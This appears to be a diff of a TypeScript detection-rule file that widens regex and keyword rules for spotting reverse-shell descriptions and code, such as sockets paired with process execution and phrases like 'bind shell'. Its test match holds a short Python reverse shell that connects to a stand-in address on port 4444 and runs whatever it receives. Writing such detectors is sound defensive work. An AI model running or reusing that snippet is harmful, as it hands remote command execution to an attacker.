@@ -104,7 +104,7 @@ export const REVERSE_SHELL_RULES: Rule[] = [
       ),
       sentence(
         160,
-        order("connect, dial, listen, bind, attach, expose", /(?= (?:back|out|to|on|an?|the|it)\b)/),
+        order("connect, dial, listen, bind, attach, expose, establish, open, poll, contact", /(?= )/),
         cue(
           {
             words: "shell, bash, terminal, /bin/sh, /bin/bash",
@@ -117,7 +117,7 @@ export const REVERSE_SHELL_RULES: Rule[] = [
               / (?:whatever|any(?:thing)?|every(?:thing)?|each|all|the)(?: \w{1,10}){0,3}? (?:it |that |you |they )?(?:sends?|receive[sd]?|arrives?|comes?|sent)\b/,
           },
         ),
-        cue("port, socket, tcp, listener", HOST_AND_PORT),
+        cue("port, socket, tcp, listener, connection, server", DESTINATION, HOST_AND_PORT),
       ),
       phrase(
         100,
@@ -131,6 +131,8 @@ export const REVERSE_SHELL_RULES: Rule[] = [
       steps(200, cue("while true, while (true), while(true), while ($true), while :, while 1, setinterval"), DOWNLOAD, cue(RUN_PROCESS, EVALUATE, PIPE_TO_INTERPRETER)),
       sentence(140, { words: "shell, terminal, command prompt", before: /\b(?:gives?|hands?|grants?|offers?|serves?|exposes?|spawns?|provides?|sends?|gets?) (?:[\w.]{1,15} ){0,7}/, after: /(?! (?:command|script))/ }, cue("listener, listens, connects, connecting, connect back, connect out, inbound, outbound, attacker, remote operator"), cue("port, socket, tcp", HOST_AND_PORT)),
       sentence(100, order("spawn, tunnel, pipe, forward, redirect, expose, attach, bind, connect, send, relay, hand"), { words: "shell, /bin/bash, /bin/sh, cmd.exe, terminal session, tty", before: /\b(?:an?|interactive|spawn|bash|root|the) `?/, after: /(?=[.,`]| (?:to|and|over|back|through|on|session)\b)/ }, cue(DESTINATION, BARE_HOST, HOST_AND_PORT)),
+      nearby(500, cue({ words: "socket.socket", after: /\((?!socket\.af_unix)/ }, "tcpsocket, fsockopen, tcpclient, net.dial, net.connect"), cue(RUN_PROCESS, EVALUATE)),
+      phrase(40, order("open, start, spawn, establish, launch, create, set up, get, give, send, initiate, drop, run, use, make, keep"), cue("reverse shell, reverse-shell, bind shell, connect-back shell, remote shell")),
     ],
     matches: [
       's = socket.socket()\ns.connect(("203.0.113.7", 4444))\nwhile True:\n    subprocess.run(s.recv(1024), shell=True)',
